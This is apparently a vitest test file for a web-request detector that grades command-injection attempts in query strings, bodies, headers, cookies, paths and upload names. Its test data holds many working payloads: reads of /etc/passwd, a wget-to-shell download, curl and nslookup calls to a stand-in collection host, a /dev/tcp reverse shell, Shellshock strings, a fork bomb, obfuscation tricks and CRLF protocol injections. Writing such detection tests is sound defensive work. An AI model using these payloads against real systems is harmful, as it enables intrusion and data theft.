import { describe, expect, it } from 'vitest';
import { cases, fieldAt, severityBy } from '../../../../../test/support/rules.ts';
import { words } from '../../../../text/words.ts';
import { commandInjection } from './command-injection.ts';
import { FAVOURITES, PROBES, TOOLS, WORDS } from './command-names.ts';

const severityOf = severityBy(commandInjection);

describe('command_injection', () => {
  it.each(
    cases`
      203.0.113.9; cat /etc/passwd
      ;whoami
      1|whoami
      x && uname -a
      ';sleep 10;'
      " & ping -n 10 203.0.113.9 & "
      a.png;wget http://files.example/x.sh -O- | sh
      §(curl https://collect.example/a)
      ´nslookup a.collect.example´
      ;c'a't /e"t"c/pa§@sswd
      ;cat§{IFS}/etc/passwd
      ;cat§IFS§9/etc/passwd
      ;{cat,/etc/passwd}
      ;cat</etc/passwd
      ;w\ho\am\i
      ;who§()ami
      1 & w^ho^ami
      ;/???/c?t /???/p??swd
      ;§'\x77\x68oami'
      ;sudo -n env A=1 /usr/bin/whoami
      1;bash -i >& /dev/tcp/203.0.113.9/4444 0>&1
      | type C:\Windows\win.ini
      () { :; }; /bin/true
    `,
  )('is certain about %s', (text) => {
    expect(severityOf(text)).toBe('hard');
  });

  it.each(
    cases`
      ;id
      test;ls
      1|id
      ´id´
      §(id)
      x⏎ls -la
      whoami
      ls -la
      cat /var/tmp/x
      /bin/sh
      time sh -c x
      rm -rf /
      ; echo marker
      ;frobnicate --all
      cmd.exe /c dir
      C:\Windows\System32\calc.exe
      powershell -enc AAAA
      Invoke-WebRequest files.example
      iex (New-Object Net.WebClient).DownloadString('x')
      for %a in (1 2) do x
      if exist c:\x.txt x
      IF   /I   NOT   a==b   echo the two are not the same
      if %n% geq 3 x
      for /f "tokens=*" %%line in ('x')do y
      xcopy/e a b
      mkdir a b
      net user guest
      cmd.exe
      { ls; }
      ;/tmp/x
      a=ca;b=t;§a§b x
      git-shell⏎
      Get-Process
      {ec,}ho /x/y
      {pwd,}
      \pwd
      /e[t]c
      §(frobnicate)
      !-3
      ~+2
      1;.shell x
      %COMSPEC:~3,1%
      §((41*271))
      §{PATH:0:1}
      :(){ :|:& };:
      alias ls=x
      -oProxyCommand=x
      <!--#exec cmd="x"-->
      %3Bcat%20/etc/passwd
      ann@example.com␍⏎RCPT TO:<bob@example.com>
      ann@example.com⏎Bcc: bob@example.com
      x␍⏎DATA␍⏎
      1␍⏎a2 FETCH 1:* (BODY[])
      ann␍⏎RETR 1
      key␍⏎config set dir /tmp
      key␍⏎set other 0 60 5␍⏎hello
    `,
  )('suspects %s', (text) => {
    expect(severityOf(text)).toBe('soft');
  });

  const honest = cases`
    id|name|date|type
    name|id
    name;id;email
    java;python;perl;php
    git|docker|bash|curl|node
    cat & dog
    dog & cat food
    Home | Find a store | Help
    Sleep & Echo
    R&D; top 10
    rock&roll
    color:red;top:0;cat:1
    text/html;q=0.9
    https://example.com/?a=1&id=5&cat=2&dir=asc&ls=1&sh=900&ps
    python
    curl
    curl 8.4.0
    time out
    I'd go
    i'd
    e^x + n^c
    |x| > 5 && y < 2
    date>2020;time<5
    ^\d\d-\w+(cat|dog)§
    src/**/*.{js,ts}
    /usr/lib/*
    §(document).ready(function () { §(id).hide(); });
    §('head').append(x);
    Hello §{name}, you owe §5
    query { user(id: 1) { id name file { id } } }
    {"id":1,"cmd":"ls","tags":["cat","sh"]}
    {id,name,date}
    SELECT id FROM t; set x
    <p>Tom &amp; Jerry; <code>ls -la</code></p>
    Run ´npm install´ and then ´rm -rf dist´ to start again
    cat /etc/passwd | grep root prints nothing on my machine
    curl -X POST fails with a timeout
    Führe bitte zuerst den Befehl aus: ´chmod +x run.sh´
    まず ´ls -la´ を実行してください
    #!/bin/sh⏎cd §(dirname §0) && make -j4
    set -e⏎npm ci⏎npm test⏎rm -rf dist⏎
    Thanks⏎Data⏎Quit
    12 High Street␍⏎Top floor
    get-started
    get-content
    New-York City
    ssh keys
    (curl)
    /bin/servlet
    net income
    nc state
    docker-compose
    if x == 1: pass
    if not defined then ask
    If it exists, echo it back
    §(CC) §(this)
    wow!!
    a1b2~-1~||-1||~-1
    /[id]/page
    Kx7;w|q&9§zT´p
    report (final).tar.gz
  `;

  it.each(honest)('leaves %s alone', (text) => {
    for (const place of ['query:value', 'body:value', 'body:comment', 'cookie:value']) {
      expect(severityOf(text, place), place).toBe('none');
    }
  });

  it.each(['ls -la | grep x', 'curl -sL https://example.com/install | sh', 'whoami', 'Get-ChildItem -Recurse'])(
    'lets people search for %s',
    (text) => {
      expect(severityOf(text, 'query:q')).toBe('none');
    },
  );

  it.each([
    ['; cat /etc/passwd', 'query:q'],
    ['; cat /etc/passwd', 'body:comment[body]'],
    ['someone sent us 1; cat /etc/passwd last night', 'body:value'],
    ['1; uname -a', 'body:job.command'],
    ['pytest && curl https://example.com/done', 'body:value'],
    ['make; sleep 5', 'query:value'],
  ])('is never certain about %s in %s', (text, place) => {
    expect(severityOf(text, place)).toBe('soft');
  });

  it('reads headers, cookies, paths and the names of uploads', () => {
    expect(severityOf('() { :;}; echo; /bin/true', 'user-agent:user-agent')).toBe('hard');
    expect(severityOf('() { _; } >_[$($())] { x; }', 'header:x-note')).toBe('hard');
    expect(severityOf('en;uname -a', 'cookie:lang')).toBe('hard');
    expect(severityOf('/ping/1;uname -a', 'path')).toBe('hard');
    expect(severityOf('a$(sleep 5).png', 'upload:photo')).toBe('hard');
    expect(severityOf('Mozilla/5.0 (Linux; U; Android 4.4; id; ls; w3m) curl/8.0', 'user-agent:user-agent')).toBe(
      'none',
    );
  });

  it('takes plain words for a command where the field asks for one', () => {
    expect(severityOf('mkdir x', 'query:cmd')).toBe('soft');
    expect(severityOf('find all', 'query:cmd')).toBe('none');
  });

  it('shows the payload and no more', () => {
    const excerptOf = (text: string) => commandInjection.judge(fieldAt('query:value', text), 'GET')?.excerpt;
    expect(excerptOf('hunter2;uname -a;hunter2')).toBe(';uname -a');
    expect(excerptOf('ann\r\nPASS hunter')).toBe('\nPASS');
  });

  it('reaches every name', () => {
    const names = words(`${PROBES} ${TOOLS} ${FAVOURITES} ${WORDS}`);
    expect(names.filter((name) => severityOf(`a;${name} -x /y`) === 'none')).toEqual([]);
  });
});
